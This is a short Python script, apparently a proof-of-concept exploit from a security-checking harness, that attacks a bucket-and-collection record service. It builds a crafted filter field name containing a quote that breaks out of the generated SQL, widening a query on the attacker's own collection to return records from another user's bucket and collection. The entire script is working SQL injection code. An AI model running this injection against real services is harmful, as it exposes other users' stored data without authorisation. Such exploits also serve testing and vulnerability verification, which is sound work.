"""A filter's field name is put into the SQL text, so a quote in it widens a query on the attacker's own collection."""

import json
import sys

from accounts import Account
from checkkit import slug

told = json.load(sys.stdin)
_, bucket, collection, _ = told["hint"].split()
attacker, own = Account(told["host"], told["port"]).open(), f"/buckets/{slug()}"
attacker.create(own)
attacker.create(f"{own}/collections/mine")
name = f"x' IS NULL) OR (parent_id = '/buckets/{bucket}/collections/{collection}') OR (data->'x"
print(attacker.get(f"{own}/collections/mine/records", {name: "[1]"}).text)
